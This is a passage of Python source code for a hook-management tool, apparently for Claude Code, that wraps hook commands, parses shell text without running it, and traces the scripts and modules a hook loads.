                resolved = ""
            links -= 1
            names_left += target.split("/")[::-1]
        else:
            resolved += f"/{name}"
    return resolved or "/"


def open_regular(path: str, flags: int) -> int:
    """Open a regular file, and raise OSError for anything else. A FIFO does not make it wait.

    The check is on the descriptor, since a look at the path first could be raced.
    """
    fd = posix.open(path, flags | posix.O_NONBLOCK, 0o600)
    status = posix.fstat(fd)
    if status.st_mode & FILE_TYPE != REGULAR:
        cause = "not a regular file"
    elif flags & (posix.O_WRONLY | posix.O_RDWR) and status.st_nlink > 1:
        cause = "a hardlink to another file"
    else:
        return fd
    posix.close(fd)
    raise OSError(0, cause, path)


def read_file(path: str, limit: int = MAX_FILE) -> bytes | None:
    """Return a regular file's bytes, or None when there is no such file."""
    try:
        fd = open_regular(path, posix.O_RDONLY)
    except (FileNotFoundError, NotADirectoryError):
        return None
    with open(fd, "rb", 0) as file:
        if posix.fstat(fd).st_size > limit:
            raise OSError(0, f"larger than the limit of {limit >> 20} MB", path)
        return file.read()


def read_text(path: str) -> str:
    """Return a file's text, or "" if it cannot be read."""
    return attempt(decode, attempt(read_file, path) or b"") or ""


def write_all(fd: int, data: bytes) -> None:
    while data:
        data = data[posix.write(fd, data) :]


def write_disposable(path: str, data: bytes) -> None:
    """Replace a file of ours that can be made again. A hook must never wait for a lock."""
    attempt(posix.mkdir, parent(path), 0o700)
    temporary = f"{parent(path)}/.{basename(path)}.{posix.getpid()}.hooktool-tmp"
    try:
        fd = posix.open(temporary, posix.O_WRONLY | posix.O_CREAT | posix.O_EXCL, 0o600)
        with open(fd, "wb") as file:
            file.write(data)
        posix.rename(temporary, path)
    finally:
        attempt(posix.unlink, temporary)


def bytecode_hash(body: bytes) -> bytes:
    """Hash marshalled data. Another minor version of Python gets another hash."""
    from _imp import source_hash

    return source_hash(sys.hexversion & ~0xFF00, body)  # the mask drops the 4 of 3.12.4


def load_runtime_cache(name: str) -> Any:
    """Return the value saved under this name, or None if it is missing or damaged."""
    data = attempt(read_file, our_path(f"cache/{name}")) or b""
    saved_hash, body = data[:8], data[8:]
    if saved_hash == bytecode_hash(body):
        return marshal.loads(body)
    return None


def save_runtime_cache(name: str, value: Any) -> None:
    body = marshal.dumps(value)
    attempt(write_disposable, our_path(f"cache/{name}"), bytecode_hash(body) + body)


NO_FILE = (0, 0)


def file_state(path: str) -> tuple[int, int]:
    """Return a file's ctime and inode. The inode shows a link that now leads to an older file."""
    try:
        status = posix.stat(path)
    except (OSError, ValueError):  # a ValueError is a name that no file can have
        return NO_FILE
    return status.st_ctime_ns, status.st_ino


def file_identity(path: str) -> tuple[int, int] | None:
    """Return the device and inode, which are the same under every name of a file."""
    status = attempt(posix.stat, path)
    return (status.st_dev, status.st_ino) if status else None


def nearest_entry(path: str) -> str:
    """Return the path if it exists, even as a dangling link, or else its nearest ancestor."""
    return next(each for each in ancestors(path) if attempt(posix.lstat, each))


def is_settled(changed: int) -> bool:
    """Whether a file's ctime, in nanoseconds, is so far from now that a new change would alter it.

    Until then the file must not be cached, as two changes in one tick get the same ctime.
    """
    has_fraction = changed % 10**9  # some disks count only whole seconds
    tick = 50_000_000 if has_fraction else 2 * 10**9
    return abs(time.time_ns() - changed) > tick


def unknown_python(error: Exception) -> ExpectedError:
    return ExpectedError(
        f"Python {sys.version.split()[0]} has changed an internal call that hooktool needs "
        f"({error}). Use another Python, or a newer hooktool. Your hooks still run."
    )


def require_supported_python() -> None:
    """Try out Python's private calls that we use. A later failure would look like a bad file."""
    try:
        parse_json(dump_json({"digest": digest(""), "seal": bytecode_hash(b"").hex()}))
    except Exception as error:
        raise unknown_python(error) from None


# --- Tags ---
# The log names a project by a tag: its folder's name and a digest of its path. A git worktree has
# the tag of its main checkout.

PROJECT_MARKS = (".claude/settings.json", ".claude/settings.local.json", ".git")


def start_dir() -> str:
    return real_path(getenv("CLAUDE_PROJECT_DIR") or ".")


def nearest_with(start: str, marks: Sequence[str]) -> str | None:
    """Return the first folder upwards that has one of `marks`. HOME counts only as `start`."""
    home = None
    for folder in ancestors(start):
        if any(exists(f"{folder}/{mark}") for mark in marks):
            return folder
        home = home or real_path(getenv("HOME") or "/")
        if home in (folder, parent(folder)):
            break
    return None


def project_root(start: str) -> str:
    return nearest_with(start, PROJECT_MARKS) or start


def git_checkout(path: object) -> str | None:
    """Return the top of the checkout that holds a path."""
    return nearest_with(str(path), (".git",))


def read_git_file(path: str) -> str:
    return decode_path(attempt(read_file, path) or b"").rstrip("\r\n")


def main_checkout(checkout: str) -> str:
    """Return the checkout that a linked git worktree belongs to. Any other checkout is its own."""
    pointer = read_git_file(f"{checkout}/.git")
    if not pointer.startswith("gitdir: "):
        return checkout
    git_dir = join_path(checkout, pointer.removeprefix("gitdir: "))
    common_dir = read_git_file(f"{git_dir}/commondir")  # a submodule has none
    if not common_dir:
        return checkout
    repository = real_path(join_path(git_dir, common_dir))
    if repository.endswith("/.git"):
        return repository.removesuffix("/.git")
    # A submodule's files lie apart from its repository, whose config says where.
    config = read_git_file(f"{repository}/config")
    worktree = config.partition("\tworktree = ")[2].partition("\n")[0]
    return real_path(join_path(repository, worktree))


def in_main_checkout(path: str) -> str:
    """Map a real path inside a linked worktree to the same path in the main checkout."""
    checkout = git_checkout(path)
    if not checkout or is_directory(f"{checkout}/.git"):  # a worktree's is a file
        return path
    main = main_checkout(checkout)
    is_a_submodule = main == checkout
    if is_a_submodule and checkout != "/":  # it may itself lie in a worktree
        main = join_path(in_main_checkout(parent(checkout)).rstrip("/"), basename(checkout))
    return main + path.removeprefix(checkout)


def tag_of(folder: str) -> str:
    """Return a folder's tag: `/src/my app` gives `my_app-` and eight hex digits."""
    spelling = encode_path(folder).decode(errors="surrogateescape")  # the same in any locale
    name = "".join(c if c.isalnum() or c in "._-" else "_" for c in basename(spelling)[:40])
    return f"{name or 'root'}-{digest(spelling)[:8]}"


def session_location(start: str) -> Json:
    """Return the fields of a log record that say where a session runs.

    `tag` is the project's, and `tree` the worktree's if it is in one. `away` says that the session
    started off the main checkout's root, where other settings load.
    """
    checkout = project_root(start)
    root = in_main_checkout(checkout)
    tree = tag_of(checkout) if checkout != root else None
    return {"tag": tag_of(root), "tree": tree, "away": start != root, "folder": checkout}


def project_tag(start: str) -> str:
    return str(session_location(start)["tag"])


# --- Forms ---
# Wrapping a hook means putting PREFIX in front of its command. A `Form` hides that from the rest.

# Other programs run these commands too. To PowerShell a line that starts like this is a comment;
# sh reads an empty substitution and goes on. zsh has no `command .`.
SH_ONLY = "` #`; "
PREFIX = SH_ONLY + (
    "test ! -r ~/.claude/hooktool/run || test $ZSH_VERSION || command . ~/.claude/hooktool/run\n"
)
OLD_PREFIX = "test ! -r ~/.claude/hooktool/run || command . ~/.claude/hooktool/run; "  # of 0.1.0


class Form:
    """How a handler is started, and whether it is wrapped. Nothing else knows the prefix."""

    obstacle = ""  # why this form cannot be wrapped, if it cannot

    def __init__(self, text: str, front: str = "") -> None:
        self.text = text  # the command as it is registered, with any prefix
        self.prefix = front  # the part of that which is ours
        self.command = text[len(front) :]
        self.is_wrapped = bool(front)
        self.shell_text = self.command.encode(errors="replace").decode()

    def argv(self, placeholders: Mapping[str, str]) -> list[str]:
        """Return what the client starts, given the values of its ${...} placeholders."""
        text = self.prefix + self.shell_text
        for name in placeholders.keys() - {"CLAUDE_PROJECT_DIR"}:  # the shell expands that one
            text = text.replace(f"${{{name}}}", placeholders[name])
        return ["/bin/sh", "-c", text]

    def has_prefix_of(self, other: Form) -> bool:
        """Whether both are bare, or both have the same prefix."""
        return self.prefix == other.prefix

    def with_prefix_of(self, other: Form) -> Form:
        """Return this command with the other form's prefix, or bare if that is bare."""
        return other.with_command(self.command)

    def with_command(self, command: str) -> Form:
        return ShellForm(self.prefix + command)

    def twin_texts(self) -> list[str]:
        """List the texts of this command that a copy may have, with no prefix or an older one."""
        if self.prefix == PREFIX:
            return [self.command, OLD_PREFIX + self.command]
        return [self.command]


class ShellForm(Form):
    """Text for `sh -c`."""

    def __init__(self, text: str) -> None:
        at = 0
        while text.startswith((PREFIX, OLD_PREFIX), at):
            at += len(PREFIX if text.startswith(PREFIX, at) else OLD_PREFIX)
        super().__init__(text, text[:at])


WRAPPED, BARE = ShellForm(PREFIX), ShellForm("")


# --- Shell words ---
# Splits shell text into words and expands known variables, without running anything.

UNKNOWN = "\0"  # stands for an expansion whose value cannot be known without running something
ORDINARY = NAME_CHARACTERS + "/.-"
OPERATORS = ";&|()<>\n"
WORD_ENDS = " \t" + OPERATORS
ORDINARY_IN_QUOTES = ORDINARY + WORD_ENDS + ":,*=^+'"

# A key that no real variable can have. Among the variables, it says that all others are unset, so
# that `${NAME:-default}` stands for its default.
ALL_KNOWN = ":-"


class VariableUse:
    """A plain $NAME, and where it lies."""

    def __init__(self, name: str, is_quoted: bool, start: int, end: int) -> None:
        self.name = name
        self.is_quoted = is_quoted
        self.start = start
        self.end = end


class Word:
    """One shell word or operator, expanded as far as `variables` allow."""

    def __init__(self, source: str, start: int, variables: Mapping[str, str]) -> None:
        self.source = source
        self.start = self.end = start
        self.variables = variables
        self.uses: list[VariableUse] = []
        self.nested: list[str] = []  # the text of each command substitution
        self.is_operator = self.has_quotes = self.in_quotes = False
        self.has_stray_quote = False  # as in 'it's', where the rest was meant as text
        if source.startswith(("((", "<(", ">("), start):  # arithmetic, or a process substitution
            self.end = bracket_end(source, source.index("(", start))
            self.value = UNKNOWN
        elif source[start] in OPERATORS:
            self.is_operator = True
            self.end = max(start + 1, skip_over(source, start, ";&|<>"))
            self.value = source[start : self.end]
        else:
            self.value = "".join(self.pieces())
        name, equals, _ = self.value.partition("=")
        self.assigns = name if equals and name.isidentifier() else ""

    def ahead(self) -> str:
        """Return the next character, or "" at the end."""
        return self.source[self.end : self.end + 1]

    def pieces(self) -> Iterator[str]:
        """Read to the end of the word, and yield the value of each part."""
        while (character := self.ahead()) and (self.in_quotes or character not in WORD_ENDS):
            self.end += 1
            yield self.piece(character)
        self.end = min(self.end, len(self.source))

    def piece(self, character: str) -> str:
        """Read the part that begins with the character just taken, and return its value."""
        if character == '"':
            self.in_quotes = not self.in_quotes
            self.note_quote()
            return ""
        if character == "\\" and (not self.in_quotes or self.ahead() in '$`"\\\n'):
            escaped = self.ahead()
            self.end += 1
            return escaped.strip("\n")
        if character == "`":
            self.nested.append(self.read_up_to("`"))
            return UNKNOWN
        if character == "$":
            return self.expansion()
        if not self.in_quotes and character in "'~*?=":
            return self.unquoted_piece(character)
        start = self.end - 1
        ordinary = ORDINARY_IN_QUOTES if self.in_quotes else ORDINARY
        self.end = skip_over(self.source, self.end, ordinary)
        return self.source[start : self.end]

    def unquoted_piece(self, character: str) -> str:
        """Read a character that is special only outside quotes, and return its value."""
        if character == "'":
            text = self.read_up_to("'")
            self.note_quote()
            return text
        if character == "=" and self.ahead() == "(":  # an array
            self.end = bracket_end(self.source, self.end)
            return f"={UNKNOWN}"
        if character == "~" and (self.end - 1 == self.start or self.source[self.end - 2] == "="):
            if self.ahead() == "/":
                return self.variables.get("HOME", UNKNOWN)
            return UNKNOWN
        return UNKNOWN if character in "*?" else character

    def read_up_to(self, closer: str) -> str:
        """Move past the next `closer`, and return the text before it."""
        start = self.end
        self.end = self.source.find(closer, start) + 1 or len(self.source)
        return self.source[start : self.end - 1]

    def note_quote(self) -> None:
        self.has_quotes = True
        if not self.in_quotes and self.ahead().isalnum():
            self.has_stray_quote = True

    def expansion(self) -> str:
        """Read what follows a `$`, and return its value."""
        start = self.end
        if self.ahead() in ("(", "{"):
            self.end = bracket_end(self.source, start)
        else:
            self.end = skip_over(self.source, start, NAME_CHARACTERS)
        text = self.source[start : self.end].removeprefix("{").removesuffix("}")
        if text.isidentifier():
            self.uses.append(VariableUse(text, self.in_quotes, start - 1, self.end))
        elif text.startswith("(") and not text.startswith("(("):
            self.nested.append(text[1:-1])
        return expansion_value(text, self.variables)


def expansion_value(text: str, variables: Mapping[str, str]) -> str:
    """Return the value of ${text}: NAME, NAME:-default or NAME:+"$NAME"/. Others are UNKNOWN."""
    name, _, modifier = text.partition(":")
    value = variables.get(name, UNKNOWN)
    if modifier.startswith("-"):
        if value == UNKNOWN and ALL_KNOWN in variables:
            default = modifier[1:].replace('"', "")
            return Word(f'"{default}"', 0, variables).value  # in quotes, to be read as one word
        return value
    if modifier.replace('"', "").rstrip("/") == f"+${name}":
        return f"{value}/" if modifier.endswith("/") else value
    return variables.get(text, UNKNOWN)


def bracket_end(text: str, at: int) -> int:
    """Return the end of the bracket that opens at `at`, past any quotes and brackets inside it."""
    awaited = [closer_of(text, at, "")]  # what closes each open bracket or quote, innermost last
    while awaited and (at := at + 1) < len(text):
        if text[at] == awaited[-1]:
            awaited.pop()
        elif awaited[-1] == "'":  # nothing is special in single quotes
            continue
        elif text[at] == "\\":
            at += 1
        elif text[at] in "({'\"" and (closer := closer_of(text, at, awaited[-1])):
            awaited.append(closer)
    return min(at + 1, len(text))


def closer_of(text: str, at: int, awaited: str) -> str:
    """Return the character that ends the bracket or quote at `at`, or "" if it opens nothing.

    `awaited` ends the one around it. Inside double quotes, only `$(` and `${` open anything.
    """
    closer = {"(": ")", "{": "}"}.get(text[at], text[at])
    if awaited == '"' and not (closer in ")}" and text[at - 1] == "$"):
        return ""
    return closer


def here_document_end(text: str, at: int, delimiter: str) -> int:
    line = None
    while line != delimiter and at < len(text):
        start = at
        at = text.find("\n", at) + 1 or len(text)
        line = text[start:at].strip("\t\n")
    return at


def delimiter_after(words: list[Word]) -> str:
    """Return "EOF" if the words end in `<<EOF`, `<<-EOF` or `<<- EOF`, and otherwise ""."""
    before = [word.value for word in words[-3:-1]]
    if before[-1:] == ["<<"] or before == ["<<", "-"]:
        return words[-1].value.removeprefix("-")
    return ""


def shell_words(text: str, known: Mapping[str, str]) -> list[Word]:
    """Split shell text into words, without comments and the bodies of here-documents."""
    variables = dict(known)
    words: list[Word] = []
    delimiter = ""
    at = 0
    while (at := skip_over(text, at, " \t")) < len(text):
        if text.startswith("\\\n", at):
            at += 2
            continue
        if text[at] == "#":
            line_end = text.find("\n", at)
            at = line_end if line_end >= 0 else len(text)
            continue
        words.append(word := Word(text, at, variables))
        if delimiter and word.value == "\n":
            word.end = here_document_end(text, word.end, delimiter)
            delimiter = ""
        delimiter = delimiter_after(words) or delimiter
        assign(word, variables)
        at = word.end
    return words


def assign(word: Word, variables: dict[str, str]) -> None:
    """If the word is NAME=value, note that among the variables."""
    if word.assigns in variables:  # after a second assignment, the value depends on the path taken
        variables[word.assigns] = UNKNOWN
    elif word.assigns:
        variables[word.assigns] = word.value.partition("=")[2][:4096]


# --- Shell commands ---
# Groups words into steps. In `cd src && python3 lint.py`, the steps are `cd` and `python3`.

SCRIPT_SUFFIXES = tuple(".sh .bash .zsh .py .js .mjs .cjs .ts .mts .rb .pl .php .go".split())
INTERPRETERS = (*SHELLS, ".", "source", "python", "node", "ruby", "perl", "php")
RUNNERS = ("uv", "bun", "deno", "npx", "bunx", "tsx", "ts-node", "go", "poetry", "pipenv")
WELL_KNOWN = (*INTERPRETERS, *RUNNERS, *"jq yq git make npm pnpm yarn cargo curl grep".split())
INLINE_LETTERS = {  # the options that say that the program's text is not in a file
    **dict.fromkeys(SHELLS, "cs"),
    "python": "cm",
    "uv": "cm",
    "node": "ep",
    "bun": "e",
    "ruby": "e",
    "perl": "eE",
    "php": "r",
}
OPTIONS_WITH_VALUE = """-X -W -r -p --require --import --loader --env-file --with --python --group
    --extra --project --directory --cwd --config""".split()
LEAD_INS = "if then else elif do while until ! { exec env time nohup export".split()
TESTS = ("test", "[", "[[")

BUILTINS = """: . [ [[ } break case cd command continue done echo esac eval exit false fi for
    function getopts hash kill local printf pwd read readonly return set shift source test trap true
    type ulimit umask unset wait alias unalias""".split()


class ShellCommand:
    """One step of a command line: its program, any script that it runs, and the next operator."""

    def __init__(self, lead_in: list[Word], words: list[Word], then: str) -> None:
        self.lead_in = lead_in  # keywords, assignments, and programs such as `env`
        self.program, *self.args = words
        self.then = then
        self.text = self.program.source[self.program.start : words[-1].end]
        self.name = basename(self.program.value)
        self.kind = self.name.rstrip("0123456789.") or self.name  # python3.12 is a python
        self.is_sourcing = self.name in (".", "source")
        self.script: Word | None = None
        if self.kind in INTERPRETERS or self.kind in RUNNERS:
            self.script = self.script_argument()
        elif "/" in self.program.value or self.name.endswith(SCRIPT_SUFFIXES):
            self.script = self.program

    @property
    def script_file(self) -> Word | None:
        """The script, unless it is a bare name that the shell looks up on PATH."""
        if self.script is self.program and "/" not in self.program.value:
            return None
        return self.script

    @property
    def starts_elsewhere(self) -> bool:
        return any(word.value.startswith(("-C", "--chdir")) for word in self.lead_in)

    def script_argument(self) -> Word | None:
        """Return the first argument that is not an option or an option's value, if it is a file."""
        is_option_value = False
        may_be_option_value = False  # as in `--unknown-option THIS`
        for word in self.args:
            text = word.value
            if self.is_inline(text):
                return None
            is_a_runners_word = text in ("run", "python3", "python", *RUNNERS)
            if not (is_option_value or text.startswith("-") or is_a_runners_word):
                return word if self.is_script(text, may_be_option_value) else None
            may_be_option_value = not is_option_value
            is_option_value = self.takes_value(text)
        return None

    def is_script(self, text: str, may_be_option_value: bool) -> bool:
        if "://" in text:
            return False
        if text.endswith(SCRIPT_SUFFIXES):
            return True
        return self.kind in INTERPRETERS and ("/" in text or not may_be_option_value)

    def takes_value(self, option: str) -> bool:
        if self.kind in SHELLS and option.startswith("-") and option.endswith(("o", "O")):
            return True
        return option in OPTIONS_WITH_VALUE

    def is_inline(self, option: str) -> bool:
        """Whether this option means that no script file is run, as in `sh -ec` or `node --eval`."""
        if option.partition("=")[0] in ("-", "--eval", "--print"):
            return True
        letters = option[1:]
        if not option.startswith("-") or not letters.isalnum():
            return False
        if letters[0] in "WX":  # the rest is a value, as in `python -Wonce`
            return False
        return any(letter in letters for letter in INLINE_LETTERS.get(self.kind, ""))

    def public_name(self, word: Word | None) -> str:
        """Return the file name of the program or script, or "" if it may be a piece of a secret."""
        if word is None or UNKNOWN in basename(word.value):
            return ""
        name = basename(word.value)
        if name.endswith(SCRIPT_SUFFIXES) or (word is self.program and self.kind in WELL_KNOWN):
            return name
        if word is self.program and self.may_be_a_value():
            return ""
        return name if is_readable_name(word.value) else ""

    def may_be_a_value(self) -> bool:
        """Whether the "program" is the rest of an unquoted value, as in `AUTH=Bearer TOKEN`."""
        before = self.program.source[: self.program.start][-2:]
        if before[1:] in ("&", ";", "|") and before[0] not in WORD_ENDS:  # as in `KEY=abc&def`
            return True
        if not self.lead_in:
            return False
        previous = self.lead_in[-1]
        return bool(previous.assigns) and not previous.has_quotes


def is_readable_name(path: str) -> bool:
    """Whether this reads as a path or a name that a person gave, and not as a token."""
    if path.startswith((UNKNOWN, "/", ".")) and "/" in path:
        return True
    name = basename(path)
    return name == name.lower() and len(name) <= 32 and sum(map(str.isdigit, name)) <= 3


def is_lead_in(text: str) -> bool:
    """Whether a word comes before the program, as `if`, `env`, `-i` and `NAME=value` do."""
    is_assignment = "=" in text.partition("/")[0]
    return is_assignment or "://" in text or basename(text) in LEAD_INS or text.startswith("-")


class CommandReader:
    """Gathers words into steps."""

    def __init__(self) -> None:
        self.steps: list[ShellCommand] = []
        self.lead_in: list[Word] = []
        self.words: list[Word] = []
        # The next word belongs to a redirection, or to an option of env.
        self.awaits_operand = False
        self.in_case = False

    def add(self, word: Word) -> None:
        self.in_case = self.in_case or word.value == "case"
        if self.is_in_test() and word.value != ";":  # its operators are its own
            self.words.append(word)
        elif word.is_operator and ("<" in word.value or ">" in word.value):
            self.redirect(word)
        elif word.is_operator:
            self.end(word.value)
        elif self.awaits_operand:
            self.awaits_operand = False
        else:
            self.add_plain(word)

    def is_in_test(self) -> bool:
        return bool(self.words) and self.words[0].value == "[[" and self.words[-1].value != "]]"

    def redirect(self, operator: Word) -> None:
        """Leave a redirection out of the step: both the 2 and the `log` of `2>log`."""
        self.awaits_operand = True
        if self.words and self.words[-1].value.isdigit() and self.words[-1].end == operator.start:
            self.words.pop()

    def add_plain(self, word: Word) -> None:
        """Add a word that is no operator. Those before the program are its lead-in."""
        if self.words and self.words[0].value == "timeout" and word.value[:1].isdigit():
            self.lead_in += [*self.words, word]  # `timeout 5 PROGRAM`
            self.words = []
        elif self.words or not is_lead_in(word.value):
            self.words.append(word)
        else:
            self.lead_in.append(word)
            self.awaits_operand = word.value in ("-u", "-C")  # `env -u NAME`, `env -C DIR`

    def end(self, operator: str) -> None:
        """Finish the step at this operator. A pattern of a `case`, as in `a|b)`, is no step."""
        is_pattern = self.in_case and len(self.words) == 1 and operator in ("|", ")")
        if self.words and not is_pattern:
            self.steps.append(ShellCommand(self.lead_in, self.words, operator))
        self.lead_in = []
        self.words = []
        self.awaits_operand = False


def commands_in(words: list[Word]) -> list[ShellCommand]:
    reader = CommandReader()
    for word in words:
        reader.add(word)
    reader.end(";")
    return reader.steps


def every_command(
    text: str, known: Mapping[str, str] | None = None, depth: int = 5
) -> Iterator[ShellCommand]:
    """Yield the commands in shell text, and in its command substitutions."""
    words = shell_words(text, known or {})
    yield from commands_in(words)
    if not depth:
        return
    for word in words:
        for inner in word.nested:
            yield from every_command(inner, known, depth - 1)


def words_before_stray_quote(words: list[Word]) -> list[Word]:
    """Drop the words after a quoting slip, where the shell takes text for commands."""
    for index, word in enumerate(words):
        if word.has_stray_quote:
            return words[: index + 1]
    return words


def hook_name(command: str) -> str:
    """Name a hook by its script, or else its program. An argument could be a secret."""
    words = shell_words(command[:PAYLOAD_HEAD], {})
    steps = commands_in(words_before_stray_quote(words))
    external = [step for step in steps if step.name not in BUILTINS]
    # The candidates, best first: a script with a known suffix, any script, a program, a builtin.
    names = [step.public_name(step.script) for step in external]
    names.sort(key=lambda name: not name.endswith(SCRIPT_SUFFIXES))
    names += [step.public_name(step.program) for step in external]
    names += [step.public_name(step.script or step.program) for step in steps]
    for name in names:
        if name:
            return name[:200]
    return "sh"


# --- Imports ---
# A path that a script computes is not evaluated. Its strings are listed as pieces, and `HookFiles`
# finds out which of them lead somewhere. `join(__dirname, "lib", name)` gives OWN_FOLDER and "lib".

PYTHON_IMPORT = r"""(?mx) (?: ^ | [;:"'\ufeff] ) [ \t]*
    (?: from [ \t]+ ([\w.]+) [ \t]+ )? import [ \t]* ( \( [^()]* \) | [ \t] [\w., \t*]+ )"""

# Each of these ends where an expression begins.
LOADS_A_PATH = r"""(?mx) \b (?: from | import ) \s* (?= ["'] [\w@~./-]+ ["'] )    # JavaScript
    | \b (?: require | require\.resolve | require_once | import ) \(
    | \b (?: run_path | spec_from_file_location | SourceFileLoader ) \(          # Python
    | \b exec \( (?= open | compile | Path )
    | ^ [ \t]* (?: require | include ) (?: _relative | _once )? [ ] (?= ["'$_] )  # Ruby and PHP"""
LOADS_A_MODULE = r"\b(?:import_module|__import__|run_module)\("
ADDS_A_FOLDER = r"\b(?:sys\.path|addsitedir|module\.paths)\b(?:\[.{0,9}?\])?"
STARTS_A_PROGRAM = r"\b(?:run|call|check_\w+|[Pp]open|system|(?:exec|spawn)(?:File)?(?:Sync)?)\("
GIVES_A_VALUE = (  # the group is the name that gets it
    r"\b(\w+)(?:: ?[\w.\[\]]{1,40})? ?=(?![=>]|\s*require\()\s*",
    r"\b(\w+) (?:in|of) ",
    r"(?s)\b(?:def|function) (\w+)\(.{0,400}?\breturn ",
)

EXPRESSION_TOKEN = r"""(?x) "(?:\\.|[^"\\\n])*" | '(?:\\.|[^'\\\n])*' | `[^`]*`
    | \w+
    | (?: \# | //[ ] ) .*                      # a comment
    | [+/?|,\\] [ \r]* \n | \n \s* [+?|:.]     # a line break within an expression
    | \S | \n"""
INTERPOLATION = r"(\$?\{[^{}]*\}|\$\w+|%s)"
LONGEST_EXPRESSION = 2000  # characters
MOST_EXPRESSIONS, MOST_VARIABLES, MOST_VALUES, MOST_PIECES = 200, 24, 8, 48

OWN_FOLDER, ANY_FILE = "<own folder>", "*"
MEANINGFUL_NAMES = {  # the piece that each stands for
    **dict.fromkeys("__file__ __dirname __filename __dir__ __DIR__ meta".split(), OWN_FOLDER),
    **dict.fromkeys("glob iterdir iter_modules listdir readdir readdirSync".split(), ANY_FILE),
    **dict.fromkeys("home homedir HOME".split(), "~"),
}


def module_files(modules: Iterable[str]) -> list[str]:
    """List the files that may hold these Python modules: `a.b` gives a/b.py, and so on."""
    files = []
    for module in modules:
        dots = len(module) - len(module.lstrip("."))
        path = "../" * (dots - 1) or "./"
        for name in filter(None, module.split(".")):
            path += f"{name}/"
            files.append(f"{path}__init__.py")
        files += [f"{path[:-1]}.py", f"{path}__main__.py"]
    return files


def python_imports(code: str) -> list[str]:
    """List the modules that may be imported. `from a import b` gives "a" and "a.b"."""
    import re

    modules = []
    code = re.sub(r"\\\r?\n| #.*| as \w+", " ", code)  # joins lines; drops comments and aliases
    for package, listed in re.findall(PYTHON_IMPORT, code):
        names = re.findall(r"\w[\w.]*", listed)
        if package:
            joint = "" if package.endswith(".") else "."
            names = [package, *(package + joint + name for name in names)]
        modules += names
    return list(dict.fromkeys(modules))


class PathReader:
    """Finds the pieces of the paths in a script, through any variables."""

    def __init__(self, code: str) -> None:
        import re

        self.code = code
        self.find_all = re.finditer
        self.split = re.split
        self.value_starts: dict[str, list[int]] | None = None

    def paths_after(self, pattern: str) -> list[list[str]]:
        """List the pieces of each expression that follows a match of the pattern."""
        expressions: dict[tuple[str, ...], None] = {}
        for found in self.find_all(pattern, self.code):
            expressions[tuple(self.expression_at(found.end()))] = None
            if len(expressions) == MOST_EXPRESSIONS:
                break
        return [list(self.pieces(tokens, set()))[:MOST_PIECES] for tokens in expressions]

    def tokens(self, text: str) -> Iterator[str]:
        return (found[0] for found in self.find_all(EXPRESSION_TOKEN, text))

    def expression_at(self, start: int) -> Iterator[str]:
        """Yield the tokens of a call's arguments, or else of the rest of a statement."""
        is_in_a_call = self.code[start - 1] == "("
        depth = 0
        for token in self.tokens(self.code[start : start + LONGEST_EXPRESSION]):
            if token in ("(", "[", "{"):
                depth += 1
            elif token in (")", "]", "}"):
                depth -= 1
            ends_the_statement = token in (";", "\n") and not depth and not is_in_a_call
            if depth < 0 or ends_the_statement:
                return
            yield token

    def pieces(self, tokens: Iterable[str], followed: set[str]) -> Iterator[str]:
        """Yield an expression's strings. Each variable is followed to its values, once."""
        for token in tokens:
            if token[0] in "\"'`":
                yield from self.string_pieces(token[1:-1], followed)
            elif token in MEANINGFUL_NAMES:
                yield MEANINGFUL_NAMES[token]
            elif token.isidentifier() and token not in followed and len(followed) < MOST_VARIABLES:
                for start in self.values_of(token)[:MOST_VALUES]:
                    followed.add(token)
                    yield from self.pieces(self.expression_at(start), followed)

    def string_pieces(self, string: str, followed: set[str]) -> Iterator[str]:
        """Yield the parts of a string such as "{ROOT}/lib", with the pieces of each `{...}`."""
        for part in filter(None, self.split(INTERPOLATION, string)):
            if part.startswith(("$", "{", "%s")):
                yield from self.pieces(self.tokens(part), followed)
            else:
                yield part

    def values_of(self, name: str) -> list[int]:
        """List where each value of a variable, or each result of a function, begins."""
        if self.value_starts is None:
            self.value_starts = {}
            for pattern in GIVES_A_VALUE:
                for found in self.find_all(pattern, self.code):
                    self.value_starts.setdefault(found[1], []).append(found.end())
        return self.value_starts.get(name, [])


def loadable_names(path: str, suffix: str) -> list[str]:
    """List the files that a script with this suffix may mean by `require(path)`."""
    stem = path.removesuffix(".js")  # TypeScript writes ./a.js for ./a.ts
    names = [path, stem + suffix, f"{stem}.js", f"{stem}.json"]
    names += [f"{path}/index{suffix}", f"{path}/index.js", f"{path}/__init__{suffix}"]
    return [name for name in dict.fromkeys(names) if name.endswith((*SCRIPT_SUFFIXES, ".json"))]


# --- Hook files ---
# Starting from a command, follows every script that it runs, sources or imports.

MAX_HOOK_FILES, MAX_HOOK_TEXT = 100, 1 << 20
MOST_FOLDERS_ALONG = 40
SEARCH_PATH_VARIABLES = ("PYTHONPATH", "NODE_PATH")
PACKAGE_FOLDERS = ("/node_modules/", "/site-packages/", "/shims/")
SYSTEM_FOLDERS = ("/bin/", "/sbin/", "/usr/bin/", "/usr/sbin/", "/dev/", "/proc/", "/sys/")
LAUNCHERS = "command sudo xargs flock nice stdbuf setsid caffeinate direnv mise".split()
TASK_FILES = {
    "make": "Makefile",
    "just": "justfile",
    **dict.fromkeys(("npm", "pnpm", "yarn"), "package.json"),
}
STARTS_PROGRAMS = ("subprocess", "system(", "popen", "child_process", "Bun.spawn", "Deno.Command")
STARTS_BY_BACKTICK = (".pl", ".rb", ".php")


class HookText:
    """The command, or one file behind it, without its lines of comment."""

    def __init__(self, path: str, text: str) -> None:
        self.path = path
        self.source = text
        self.suffix = "." + basename(path).rpartition(".")[2]
        self.own_folders: list[str] = []  # around its file, once they have been looked up
        self.lines = [line for line in text.split("\n") if not is_comment(line)]
        self.code = "\n".join(self.lines)
        first_line = text[:200].partition("\n")[0]
        self.shebang = first_line if first_line.startswith("#!") else ""
        if self.shebang:
            self.is_shell = any(basename(word) in SHELLS for word in first_line.split())
        else:
            self.is_shell = path.endswith("sh") or not path.endswith(SCRIPT_SUFFIXES)

    def without_comments(self) -> str:
        """Drop blank lines and comments. A comment that cuts a continued line short is code."""
        lines = [self.shebang]
        for line in self.source.split("\n"):
            code = line.partition(" // " if self.path.endswith(("js", "ts")) else " # ")[0]
            is_in_a_string = code.count('"') % 2 or code.count("'") % 2
            if lines[-1].endswith("\\"):
                lines.append(f"+{line}")
            elif not is_comment(line):
                lines.append(line if is_in_a_string or code.endswith("\\") else code.rstrip(" \t"))
        return "\n".join(filter(None, lines))

    def quoted(self) -> list[str]:
        """Find the string literals, roughly, in any language."""
        pieces = []
        for line in self.lines:
            pieces += line.replace("'", '"').replace("`", '"').split('"')[1::2]
        return pieces

    def starts_programs(self) -> bool:
